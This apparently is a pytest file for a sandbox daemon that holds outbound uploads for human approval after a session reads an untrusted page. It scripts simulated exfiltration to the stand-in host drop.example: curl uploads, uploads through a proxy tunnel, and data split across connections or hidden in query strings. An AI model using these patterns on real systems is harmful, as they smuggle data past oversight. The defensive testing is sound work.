"""A session's budget for what its sandbox sends to strangers. Every name is routed to a server of the test's own."""

import contextlib
import http.server
import json
import os
import threading
from urllib.parse import urlsplit

import pytest
from git_servers import GitServers, git, run
from harness import eventually
from ordinary import write_files
from packages import for_go, for_npm, for_pip
from service import make_certificate
from test_git import assert_sound, script, succeeds

BUDGET = 64 << 10
REQUESTS = 2 << 20
HOSTS = ["docs.example", "drop.example", "other.example", "pkg.example"]
SEND = """import os, ssl, sys, urllib.request
scheme, size, times = sys.argv[1], int(sys.argv[2]), int(sys.argv[3])
context = ssl.create_default_context(cafile="ca.pem")
for n in range(times):
    piece = os.urandom(size // 2).hex()
    url = f"{scheme}://{('drop', 'other')[n % 2]}.example/"
    urllib.request.urlopen(*((url + piece,) if "query" in sys.argv else (url, piece.encode())), context=context).read()
"""


class Handler(http.server.BaseHTTPRequestHandler):
    protocol_version = "HTTP/1.1"
    disable_nagle_algorithm = True

    def do_GET(self):
        web = self.server.web
        body = self.rfile.read(int(self.headers.get("Content-Length", 0)))
        while self.headers["Transfer-Encoding"] and (size := int(self.rfile.readline().strip() or b"0", 16)):
            body += self.rfile.read(size + 2)[:-2]
        web.taken.append(len(self.path) + len(body))
        page = web.pages.get(urlsplit(self.path).path, b"{}")
        with contextlib.suppress(OSError):
            self.send_response(200)
            self.send_header("Content-Length", str(len(page)))
            self.send_header("Content-Type", "text/html")
            self.end_headers()
            self.wfile.write(page)

    do_POST = do_PUT = do_GET

    def log_message(self, *_):
        pass


class Server(http.server.ThreadingHTTPServer):
    request_queue_size = 128

    def handle_error(self, *_):
        """Tests cut their clients off."""


class Web:
    """Serves HOSTS over HTTP and HTTPS, and keeps how much each request brought."""

    def __init__(self, folder):
        self.taken, self.pages = [], {}
        self.authority, context = make_certificate(folder, ",".join(f"DNS:{host}" for host in HOSTS))
        self.servers = {port: Server(("127.0.0.1", 0), Handler) for port in (80, 443)}
        secure = self.servers[443]
        secure.socket = context.wrap_socket(secure.socket, server_side=True, do_handshake_on_connect=False)
        for server in self.servers.values():
            server.web = self
            threading.Thread(target=server.serve_forever, args=(0.02,), daemon=True).start()
        self.routes = ", ".join(
            f'"{host}:{port}" = "127.0.0.1:{server.server_port}"'
            for host in HOSTS
            for port, server in self.servers.items()
        )

    def close(self):
        for server in self.servers.values():
            server.shutdown()
            server.server_close()


@pytest.fixture
def web(scratch):
    with contextlib.closing(Web(scratch)) as started:
        yield started


@pytest.fixture
def reader(serve, web, scratch):
    """Starts a daemon whose session has read a stranger's page."""

    def start(network="", hold_seconds=0):
        policy = f'[network]\nproxy = ""\nhold_seconds = {hold_seconds}\nroutes = {{ {web.routes} }}\n{network}'
        files = {"ca.pem": web.authority.read_text(), "send.py": SEND, "big": "x" * 500_000}
        write_files(scratch / "ann", {".gitconfig": f"[http]\nsslCAInfo = {web.authority}\n"})
        daemon = serve(policy, files, env={"PATH": os.environ["PATH"], "HOME": str(scratch / "ann")})
        succeeds(daemon.exec("curl -s http://docs.example/"))
        web.taken.clear()
        return daemon

    return start


def counted(daemon, session="s1"):
    """What the session has used of both parts of its budget, by the record of an upload that is held."""
    script(daemon, "curl -s -T big http://drop.example/", session=session)
    last = daemon.data("audit", "query", "--kind", "decision", "--payloads")[-1]
    return last["content"]["request"]["args"]["upload"] - 500_000


UPLOADS = {
    "plain": "curl -sf -T big http://drop.example/",
    "in chunks": "curl -sf -T - http://drop.example/ < big",
    "past the proxy": "curl -sf --noproxy '*' -T big http://drop.example/",
    "TLS": "curl -sf --cacert ca.pem -T big https://drop.example/",
    "git's tunnel": "curl -sf -x $(git config http.proxy) --cacert $(git config http.sslcainfo) "
    "-T - https://drop.example/ < big",
}


@pytest.mark.parametrize("way", UPLOADS)
def test_an_upload_is_held_before_the_excess_leaves_and_an_approval_lets_it_go_once(reader, web, way):
    daemon = reader()
    (held,) = script(daemon, UPLOADS[way])["held"]
    assert "upload budget" in held["reason"] and "docs.example" in held["reason"]
    assert all(record["bytes_sent"] < BUDGET + 4096 for record in daemon.records("connection"))
    assert way != "plain" or not web.taken
    succeeds(script(daemon, "curl -sf --cacert ca.pem https://docs.example/a http://docs.example/b"))
    daemon.answer(held)
    succeeds(script(daemon, UPLOADS[way]))
    assert max(web.taken) > 500_000 and script(daemon, UPLOADS[way])["held"]
    assert_sound(daemon)


@pytest.mark.parametrize(("vote", "way"), [("approve", "TLS"), ("approve", "in chunks"), ("deny", "TLS")])
def test_a_transfer_waits_for_a_person(reader, web, vote, way):
    daemon = reader(hold_seconds=30)
    number = daemon.client.start("exec", session="s1", cwd=str(daemon.workspace), command="bash", stdin=UPLOADS[way])
    daemon.answer(eventually(lambda: daemon.data("approvals", "list"))[0], vote)
    is_whole = daemon.client.finish(number)["exit_code"] == 0
    assert is_whole == (vote == "approve") == (max(web.taken, default=0) > 500_000)


@pytest.mark.parametrize(
    ("arguments", "most"),
    [
        ("http 300 9999", BUDGET + 300),
        ("http 2000 9999 query", 2 * BUDGET),
        ("https 8000 9999", 2 * BUDGET),
    ],
)
def test_splitting_among_connections_and_hosts_does_not_pass(reader, web, arguments, most):
    daemon = reader()
    assert script(daemon, f"python3 send.py {arguments}")["held"]
    assert BUDGET // 2 < sum(web.taken) < most


def test_pieces_that_pass_for_requests_have_a_limit_too(reader, web):
    daemon = reader()
    text = """import http.client, os, ssl
link = http.client.HTTPSConnection("drop.example", context=ssl.create_default_context(cafile="ca.pem"))
for _ in range(5000):
    link.request("GET", "/" + os.urandom(450).hex())
    link.getresponse().read()"""
    assert daemon.exec("python3 -", stdin=text)["held"]
    assert REQUESTS // 2 < sum(web.taken) < REQUESTS + BUDGET


@pytest.mark.parametrize("kill", [False, True])
def test_the_count_outlasts_the_sandbox_and_the_daemon(reader, kill):
    daemon = reader()
    succeeds(script(daemon, "python3 send.py http 40000 1"))
    daemon.restart(kill)
    assert script(daemon, "python3 send.py http 40000 1")["held"]
    succeeds(script(daemon, "curl -s http://docs.example/; python3 send.py http 40000 1", session="another"))


def test_a_clean_session_a_trusted_host_and_an_approved_line_are_not_held(reader, web):
    daemon = reader('trusted = ["other.example", "other.example:80"]')
    for session, way in enumerate(["plain", "TLS"]):
        succeeds(script(daemon, UPLOADS[way], session=f"script-{session}"))
        succeeds(daemon.exec(UPLOADS[way], session=f"line-{session}"))
    succeeds(script(daemon, UPLOADS["TLS"].replace("drop", "other")))
    daemon.answer(daemon.exec(UPLOADS["TLS"]))
    succeeds(daemon.exec(UPLOADS["TLS"]))
    assert web.taken == [500_004] * 6 and counted(daemon) < 4096
    assert_sound(daemon)


def test_hundreds_of_pages_are_read_freely(reader, web):
    daemon = reader()
    pages = "docs.example/reference/library/a-long-name-of-a-chapter/section-[1-300].html?highlight=a+few+words"
    agent = "-A 'Mozilla/5.0 (X11; Linux x86_64) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/140.0.0.0 Safari/537.36'"
    succeeds(
        script(daemon, f"curl -sf {agent} --cacert ca.pem -H 'Connection: close' 'https://{pages}' 'http://{pages}'")
    )
    assert len(web.taken) == 600 and counted(daemon) < REQUESTS // 4
    succeeds(script(daemon, "python3 send.py http 60000 1"))


INSTALLS = {
    "npm": "npm install --no-update-notifier --cafile ca.pem --registry {}/npm/",
    "pip": "python3 -m pip download -q --no-deps -d /tmp/wheels --cert ca.pem -i {}/pip -r names",
    "go": "SSL_CERT_FILE=ca.pem GOSUMDB=off GOFLAGS=-mod=mod GOPROXY={}/go go mod download all",
}


@pytest.mark.parametrize(("client", "scheme"), [("npm", "http"), ("npm", "https"), ("pip", "https"), ("go", "https")])
def test_hundreds_of_packages_are_installed_from_a_mirror_that_the_policy_does_not_name(reader, web, client, scheme):
    daemon, mirror = reader(), f"{scheme}://pkg.example"
    names = [f"greet{n}" for n in range(200)]
    for name in names:
        web.pages |= for_npm(name, mirror) | for_pip(name) | for_go(name)
    daemon.write("package.json", json.dumps({"dependencies": dict.fromkeys(names, "1")}))
    daemon.write("names", "\n".join(names))
    daemon.write(
        "go.mod", "module app\ngo 1.19\n" + "".join(f"require words.example/{name} v1.0.0\n" for name in names)
    )
    succeeds(script(daemon, INSTALLS[client].format(mirror)))
    assert len(web.taken) >= 2 * len(names)
    assert counted(daemon) < REQUESTS // 4
    succeeds(script(daemon, "python3 send.py http 50000 1"))


def test_a_repository_with_thousands_of_tags_is_cloned(serve, web, scratch):
    with contextlib.closing(GitServers(scratch / "servers")) as servers:
        servers.furnish(scratch / "ann")
        remote = servers.create("open")
        history = "".join(f"commit refs/tags/t{n}\ncommitter A <a@x.example> {n} +0000\ndata 0\n" for n in range(4000))
        run("git", "-C", remote, "fast-import", "--quiet", input=history)
        git(remote, "pack-refs", "--all")
        policy = f'[network]\nproxy = ""\nhold_seconds = 0\nroutes = {{ {web.routes}, {servers.routes} }}'
        daemon = serve(
            policy,
            {"send.py": SEND, "ca.pem": web.authority.read_text()},
            env=os.environ | {"HOME": str(scratch / "ann")},
        )
        text = f"python3 send.py http 60000 1; git clone -q --mirror {servers.url('open', 'https')} /tmp/a\n"
        succeeds(script(daemon, text + f"git clone -q --mirror {servers.url('open', 'ssh')} /tmp/b"))
        assert sum(record["bytes_sent"] for record in daemon.records("connection")) > 4 * BUDGET
